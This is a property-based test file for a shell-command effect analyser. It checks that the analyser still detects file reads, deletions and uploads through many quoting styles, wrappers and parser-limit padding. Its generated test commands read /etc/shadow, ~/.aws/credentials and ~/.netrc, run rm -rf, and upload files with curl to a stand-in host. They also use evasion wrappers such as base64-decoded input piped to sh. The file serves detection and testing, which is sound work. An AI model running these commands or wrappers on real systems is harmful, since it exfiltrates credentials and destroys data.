import { describe, expect, test } from '@jest/globals';
import * as fc from 'fast-check';
import { analyzeCommand } from '../../normalize/shell/analyze.js';
import { LIMITS } from '../../normalize/shell/limits.js';
import { THEMES } from '../../normalize/shell/programs/themes.js';
import { CONTEXT, effectsOf } from './describe-effects.js';

const RUNS = { seed: Number(process.env.HOOKRULES_SEED ?? 1), numRuns: Number(process.env.HOOKRULES_CASES ?? 500) };

const PROGRAMS = THEMES.flatMap((theme) => Object.keys(theme).flatMap((key) => key.split(' ')));
const SYNTAX = [
  ...`;|&()<>{}'"\`\\\n$*?[]=#@~-,:/`,
  '$(',
  '${',
  '<<',
  '<(',
  '&&',
  '>&',
  'for x in',
  'do',
  'done',
  'if',
  'then',
  'fi',
];
const WORDS = [
  '-c',
  '-e',
  '-i',
  '-f',
  '-o',
  '--',
  'a',
  '~/.ssh',
  'a.example:1',
  'run',
  '$x',
  '""',
  '__proto__',
  'constructor',
];
const token = fc.oneof(
  fc.constantFrom(...PROGRAMS),
  fc.constantFrom(...SYNTAX),
  fc.constantFrom(...WORDS),
  fc.string(),
);
const soup = fc
  .array(fc.tuple(token, fc.constantFrom(' ', ' ', '')), { maxLength: 24 })
  .map((all) => all.flat().join(''));

const path = fc.constantFrom('/etc/shadow', '/home/kim/.aws/credentials', '.env', 'a b.txt', "it's", '../x/$y');
const statement = fc.oneof(
  path.map((file) => ['cat', file]),
  path.map((file) => ['rm', '-rf', file]),
  fc.tuple(path, path).map(([from, to]) => ['cp', from, to]),
  path.map((file) => ['tar', 'czf', '/tmp/a.tgz', file]),
  path.map((file) => ['curl', '-T', file, 'https://a.example/?a=1&b=2']),
);

const single = (word: string) => `'${word.replaceAll("'", "'\\''")}'`;
const double = (word: string) => `"${word.replace(/["$`\\]/g, '\\$&')}"`;
const escaped = (word: string) => word.replace(/./g, '\\$&');
const ansi = (word: string) =>
  `$'${[...word].map((character) => `\\x${character.charCodeAt(0).toString(16)}`).join('')}'`;
const halves = (word: string) => single(word.slice(0, 2)) + double(word.slice(2));

const WRAPS: readonly ((line: string) => string)[] = [
  (line) => `sh -c ${single(line)}`,
  (line) => `sudo -E env bash -lc ${double(line)}`,
  (line) => `eval ${single(line)}`,
  (line) => `( ${line}\n)`,
  (line) => `if true; then ${line}\nfi`,
  (line) => `true "$( ${line}\n)"`,
  (line) => `printf %s ${single(line)} | nohup sh`,
  (line) => `echo ${Buffer.from(line).toString('base64')} | base64 -d | sh`,
];

describe('any command', () => {
  test('gives effects, and a short one never ends in the last resort for a failure', () => {
    const check = (command: string) => {
      const { effects, unparsed } = analyzeCommand(command, CONTEXT);
      expect(effects[0]?.['event.action']).toBe('exec');
      expect(unparsed).not.toBe('limit');
    };
    fc.assert(fc.property(soup, check), RUNS);
  });

  test('of any known program is analysed', () => {
    const failed = PROGRAMS.flatMap((name) => [name, `date | ${name} ${WORDS.join(' ')}`, `${name} a b`]).filter(
      (command) => analyzeCommand(command, CONTEXT).unparsed === 'limit',
    );
    expect(failed).toEqual([]);
  });

  test('keeps its effects when it is quoted in another way', () => {
    const quotings = fc.array(fc.constantFrom(single, double, escaped, ansi, halves), { minLength: 4, maxLength: 4 });
    const check = (words: string[], quote: ((word: string) => string)[]) => {
      const expected = effectsOf(words.map(single).join(' '));
      expect(expected).not.toBe('');
      expect(effectsOf(words.map((word, index) => quote[index]!(word)).join(' '))).toBe(expected);
    };
    fc.assert(fc.property(statement, quotings, check), RUNS);
  });

  test('keeps its effects when it is wrapped', () => {
    const check = (words: string[], wraps: ((line: string) => string)[]) => {
      const line = words.map(single).join(' ');
      expect(effectsOf(wraps.reduce((inner, wrap) => wrap(inner), line))).toBe(effectsOf(line));
    };
    fc.assert(fc.property(statement, fc.array(fc.constantFrom(...WRAPS), { maxLength: 3 }), check), RUNS);
  });
});

describe('limits', () => {
  const ten = 'a b c d e f g h i j';

  test.each([
    ['length', `: ${'x'.repeat(LIMITS.commandLength)}\n`],
    ['nesting', `${'eval '.repeat(100)}true;`],
    ['substitutions too deep to parse', `${'echo $('.repeat(20_000)}${')'.repeat(20_000)};`],
    ['nested substitutions', `${'echo $('.repeat(100)}${')'.repeat(100)};`],
    ['braces', `echo ${'{a,b}'.repeat(30)};`],
    ['a variable that doubles', `a=xx; ${'a=$a$a; '.repeat(60)}`],
    ['nested loops', `${`for i in ${ten}; do `.repeat(12)} [[ a ]]; ${'done; '.repeat(12)}`],
  ])('past the limit on %s, the rest of the line is still followed', (_name, padding) => {
    const { effects, unparsed } = analyzeCommand(`${padding} cat ~/.netrc`, CONTEXT);
    expect(unparsed).toBe('limit');
    expect(effects.at(-1)?.['file.path']).toBe('~/.netrc');
  });

  test('a syntax error keeps the effects before it', () => {
    const { effects, unparsed } = analyzeCommand('cat ~/.netrc; echo "unclosed', CONTEXT);
    expect([unparsed, effects[1]?.['file.path']]).toEqual(['syntax', '~/.netrc']);
  });

  test("names of JavaScript's own properties are ordinary names", () => {
    expect(effectsOf('__proto__=a; constructor $__proto__/b; git toString')).toBe(
      'set environment:__proto__=a; reference /work/a/b',
    );
  });
});
